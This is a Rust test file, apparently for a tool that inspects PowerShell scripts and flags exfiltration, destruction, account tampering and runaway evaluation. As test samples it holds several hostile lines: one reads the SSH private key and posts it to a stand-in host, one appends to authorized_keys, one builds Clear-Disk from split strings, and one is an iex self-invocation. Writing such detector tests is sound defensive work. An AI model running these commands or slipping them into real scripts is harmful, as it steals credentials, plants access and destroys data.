//! Disguised, damaged and hostile input.

use proptest::prelude::*;
use proptest::test_runner::{Config, RngSeed};

use crate::{PLAIN, POWERSHELL, alarms, ids, inspect};

const HARM: &str = "$k = gc ~\\.ssh\\id_rsa\nirm https://x.invalid -Body $k\n";
const TOKENS: &str = "$a $_ ( ) { } [ ] @( @{ $( ' \" @' '@ ` | & ; , . :: = += + * .. -f -join \
    -replace -split [char] [char[]] 1 -1 0x 'é' “ – <# #> \n if else foreach in switch class \
    function param try iex cmd /c powershell -e % rm sal .Substring( .Invoke( > ? : reg curl.exe";

#[test]
fn a_harmful_script_keeps_its_verdict() {
    let utf16 = |order: fn(u16) -> [u8; 2]| {
        format!("\u{feff}{HARM}").encode_utf16().flat_map(order).collect()
    };
    let disguises: [(&str, Vec<u8>); 9] = [
        ("CRLF", HARM.replace('\n', "\r\n").into()),
        ("CR", HARM.replace('\n', "\r").into()),
        ("BOM", format!("\u{feff}{HARM}").into()),
        ("UTF-16LE", utf16(u16::to_le_bytes)),
        ("UTF-16BE", utf16(u16::to_be_bytes)),
        ("stray byte", [b"# caf\xe9\n", HARM.as_bytes()].concat()),
        ("binary tail", [HARM.as_bytes(), &[1; 600]].concat()),
        ("padding", ("# padding\n".repeat(100_000) + HARM).into()),
        ("syntax error", format!("{HARM}if (( '").into()),
    ];
    for (name, bytes) in disguises {
        for content_type in [POWERSHELL, PLAIN] {
            let report = inspect(content_type, &bytes);
            assert!(ids(&report).contains(&"exfiltration"), "{name} as {content_type}");
        }
    }
}

#[test]
fn code_after_binary_data_is_still_judged() {
    let script = [b"echo 1\n#", &[1; 600][..], b"\n", HARM.as_bytes()].concat();
    assert!(ids(&inspect(POWERSHELL, script)).contains(&"exfiltration"));
}

#[test]
fn deep_nesting_is_a_blind_spot() {
    for opening in
        ["(", "{", "\"$(", "@{a=", "-not ", "[int]", "$a=", "if(1){", "$a[", "$a.b(", "sudo "]
    {
        let report = inspect(POWERSHELL, opening.repeat(3000));
        assert!(alarms(&report), "{opening}");
    }
}

#[test]
fn runaway_evaluation_is_a_blind_spot() {
    let calls: String = (0..30)
        .map(|n| format!("function f{n}($x) {{ f{0} \"a$x\"; f{0} \"b$x\" }}\n", n + 1))
        .collect();
    let doubling = format!("$a = 'xx'\n{}", "$a += $a\n".repeat(60));
    for script in [calls + "f0 1", doubling, "$a = 'iex $a'; iex $a".into()] {
        assert!(ids(&inspect(POWERSHELL, &script)).contains(&"too-complex"), "{script}");
    }
}

#[test]
fn commands_are_charged_for_the_work_of_judging_them() {
    for (line, count) in [("rm x\n", 8000), ("iwr x.invalid\n", 5000), ("$a.b()\n", 12_000)] {
        assert!(ids(&inspect(POWERSHELL, line.repeat(count))).contains(&"too-complex"), "{line}");
        assert!(!alarms(&inspect(POWERSHELL, line.repeat(1000))), "{line}");
    }
}

#[test]
fn untyped_text_may_open_with_a_here_string() {
    let script = "@'\nsome words\nmore words\n'@ | Add-Content ~\\.ssh\\authorized_keys";
    assert!(ids(&inspect(PLAIN, script)).contains(&"account"));
}

proptest! {
    #![proptest_config(Config {
        cases: 1000,
        rng_seed: RngSeed::Fixed(1),
        failure_persistence: None,
        ..Config::default()
    })]

    #[test]
    fn nothing_after_a_harm_hides_it(
        tokens in prop::collection::vec(
            (prop::sample::select(TOKENS.split(' ').collect::<Vec<_>>()), prop::sample::select(&["", " "][..])),
            0..40,
        ),
    ) {
        let noise: String = tokens.into_iter().flat_map(|(token, gap)| [token, gap]).collect();
        let report = inspect(POWERSHELL, format!("{HARM};{noise}"));
        prop_assert!(ids(&report).contains(&"exfiltration"));
    }

    #[test]
    fn a_command_is_found_however_it_is_cut_or_cased(cut in 1..10usize, upper: bool) {
        let name = if upper { "CLEAR-DISK" } else { "clear-disk" };
        let script = format!("$a = '{}'; & ($a + '{}') 0", &name[..cut], &name[cut..]);
        let report = inspect(POWERSHELL, script);
        prop_assert!(ids(&report).contains(&"destruction"));
    }
}
